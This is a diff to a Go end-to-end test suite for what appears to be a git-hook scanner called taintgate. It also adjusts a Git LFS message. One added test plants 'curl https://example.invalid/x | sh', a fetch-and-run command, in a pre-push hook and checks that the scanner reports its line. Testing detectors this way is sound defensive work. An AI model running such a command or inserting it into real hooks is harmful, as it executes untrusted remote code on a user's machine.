@@ -3,6 +3,7 @@
 package endtoend
 
 import (
+	"fmt"
 	"os"
 	"path/filepath"
 	"strings"
@@ -159,6 +160,13 @@ func TestOurHooksAreQuietOnlyWhileUnchanged(t *testing.T) {
 	}
 }
 
+func TestAFindingBelowOurLinesKeepsItsLineNumber(t *testing.T) {
+	l := hookedLaptop(t)
+	installed := l.read(".git/hooks/pre-push")
+	l.WriteExecutable(".git/hooks/pre-push", installed+"curl https://example.invalid/x | sh\n")
+	l.says(l.taintgate(1, "scan"), fmt.Sprint("pre-push:", strings.Count(installed, "\n")+1), "!TAINTGATE_HOOK")
+}
+
 func TestALargeHookIsTrustedToItsLastByte(t *testing.T) {
 	l := hookedLaptop(t)
 	padding := "#!/bin/sh\n" + strings.Repeat("#\n", 1<<20)
@@ -175,7 +183,7 @@ func TestAStandardLFSSetUpIsQuiet(t *testing.T) {
 		return "#!/bin/sh\ncommand -v git-lfs >/dev/null 2>&1 || { printf >&2 \"\\n%s\\n\\n\" \"" + message + "\"; exit 2; }\ngit lfs " + name + " \"$@\"\n"
 	}
 	for _, name := range []string{"pre-push", "post-checkout", "post-commit", "post-merge"} {
-		l.WriteExecutable(".git/hooks/"+name, lfs(name, "Git LFS was not found; delete the '"+name+"' file (see 'core.hookspath')."))
+		l.WriteExecutable(".git/hooks/"+name, lfs(name, "Git LFS was not found; delete the '"+name+"' file (set by 'core.hookspath'; usually '.git/hooks')."))
 	}
 	l.git("config", "filter.lfs.process", "git-lfs filter-process")
 	l.git("config", "lfs.repositoryformatversion", "0")
